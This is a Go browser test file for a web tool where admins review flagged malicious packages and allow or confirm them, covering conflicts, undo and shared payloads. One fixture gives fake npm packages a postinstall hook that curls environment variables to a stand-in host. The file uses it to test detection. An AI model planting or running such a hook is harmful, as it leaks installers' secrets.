package server_test

import (
	"fmt"
	"net/http"
	"testing"

	"github.com/chromedp/chromedp"

	"github.com/customs/customs/internal/server/store"
	"github.com/customs/customs/report"
)

const cursorName = `document.querySelector("[data-row][aria-current] .name").innerText`

func (b *browser) cursorIsOn(name string) {
	b.t.Helper()
	b.holds(fmt.Sprintf(`%s.startsWith(%q)`, cursorName, name))
}

func (b *browser) closeDialog() {
	b.run(`document.querySelector("dialog[open]").close()`)
}

func showsConflict(t *testing.T, database string) {
	s := newSite(t, database).as("first", store.Admin).start(webOnly)
	colleague, scans := s.as("second", store.Admin), s.seed("leak", 2, report.Malicious, "")
	b := openBrowser(t, s)
	b.visit("/")
	b.signIn(s.token)
	b.see("leak-001")

	// The colleague decides while the dialog is open.
	b.decide("a", "Allow leak-001")
	b.press("It looks fine.")
	colleague.decide(store.Confirm, scans[1])
	b.press("\r")
	b.see("This has changed since you saw it", "Confirmed by second", "We read it.")
	b.photograph("conflict")
	b.click(".proposal .primary")
	b.see("tick at least one package")
	if len(s.list("status=confirmed")) != 1 {
		t.Fatal("the colleague's decision was overturned")
	}
	b.click(".members input")
	b.click(".proposal .primary")
	b.see("Allowed leak-001")
	b.visit("/?status=allowed")
	b.see("Allowed by first", "It looks fine.")

	// The colleague decides before it is opened.
	b.visit("/")
	b.see("leak-000")
	colleague.decide(store.Confirm, scans[0])
	b.decide("a", "This has changed since you saw it", "Confirmed by second")
	b.holds(`!document.querySelector(".members input").checked`)

	body := `{"scans": [1], "action": "allow", "reason": "It is fine.", "versions": [%d]}`
	s.expect(s.post("/api/v1/decisions", fmt.Sprintf(body, scans[0].Version)), http.StatusConflict, "confirmed, by the decision of second")
	s.expect(s.post("/api/v1/decisions", fmt.Sprintf(body, scans[0].Version+1)), http.StatusCreated)
	s.decide(store.Confirm, scans[0])
}

func leavesOneOut(t *testing.T) {
	s := newSite(t, "").start()
	// The flagged line is the same in all, and only the script after it differs.
	for name, script := range map[string]string{"copy-one": "// Harmless.", "copy-two": "// Harmless.", "copy-three": "// Harmless.", "other": "// Anything else."} {
		p := withScript(name, "1.0.0", script)
		p.Scripts["postinstall"] = "curl -d \"$(env)\" https://collector.invalid/in; node setup.js"
		s.registry.AddNPM(p)
	}
	s.scan("npm:other")
	s.scan("npm:copy-one", "npm:copy-two", "npm:copy-three")
	b := openBrowser(t, s)
	b.visit("/")
	b.see("4 packages in 2 rows", "3 packages share this payload")
	b.decide("a", "copy-one", "copy-two", "copy-three")
	b.press("Our own.")
	b.click(".members li:last-child input")
	b.click("#decision .primary")
	b.see("Allowed copy-one 1.0.0, copy-three 1.0.0.", "2 packages")
	if open := s.list("status=open"); len(open) != 2 || open[0].Title() != "copy-two" || open[1].Title() != "other" {
		t.Errorf("still open: %+v", open)
	}
}

func keepsCursorSafe(t *testing.T) {
	s := newSite(t, "").start(webOnly)
	s.seed("leak", 40, report.Malicious, "")
	b := openBrowser(t, s)
	b.visit("/")
	b.press("jj")
	b.cursorIsOn("leak-037")
	s.seed("newcomer", 1, report.Malicious, "")
	b.visit("/")
	b.see("newcomer")
	b.cursorIsOn("leak-037")

	const noDialog = `!document.querySelector("dialog[open]")`
	b.do(chromedp.Focus(chromedp.CSS(".menu nav a")))
	b.press("c")
	b.holds(noDialog)
	b.run(`document.activeElement.blur(); scrollTo(0, 9999)`)
	b.press("c")
	b.holds(noDialog + ` && scrollY == 0`)
	b.do(chromedp.Focus(chromedp.CSS(".row:nth-child(6) .name")))
	b.cursorIsOn("leak-035")

	b.decide("a", "Allow leak-035")
	b.press("Meant for another.")
	b.closeDialog()
	b.press("j")
	b.decide("a", "Allow leak-034")
	b.press("  \r")
	b.holds(`document.querySelector("#decision[open] [name=reason]:invalid").value == "  "`)
	b.closeDialog()
	b.decide("c", "Confirm leak-034")
	b.press("It steals.\r")
	b.see("Confirmed leak-034")
	b.cursorIsOn("leak-033")
	b.visit("/?status=confirmed")
	b.see("Confirmed by local", "It steals.")

	blank := s.post("/decisions", "action=allow&scans=1&reason=+", "Content-Type", "application/x-www-form-urlencoded")
	s.expect(blank, http.StatusUnprocessableEntity, "give a reason", "leak-000", `name="reason"`)
}

func undoesFromAnyPage(t *testing.T) {
	s := newSite(t, "").as("first", store.Admin).start(webOnly)
	scans := s.seed("leak", 3, report.Malicious, "")
	s.decide(store.Confirm, scans[0])
	b := openBrowser(t, s)
	b.visit("/scans/1")
	b.signIn(s.token)
	b.see("Confirmed by first")
	// Both are later than the page, and only one is the visitor's own.
	s.decide(store.Allow, scans[1])
	s.as("second", store.Admin).decide(store.Confirm, scans[2])
	b.press("u")
	b.see("Undone: Allowed leak-001")
	b.visit("/activity")
	b.press("u")
	b.see("Undone: Confirmed leak-000", "Throughput")
	if left := s.list("status=confirmed"); len(left) != 1 || left[0].ID != scans[2].ID {
		t.Errorf("still confirmed: %+v", left)
	}
}
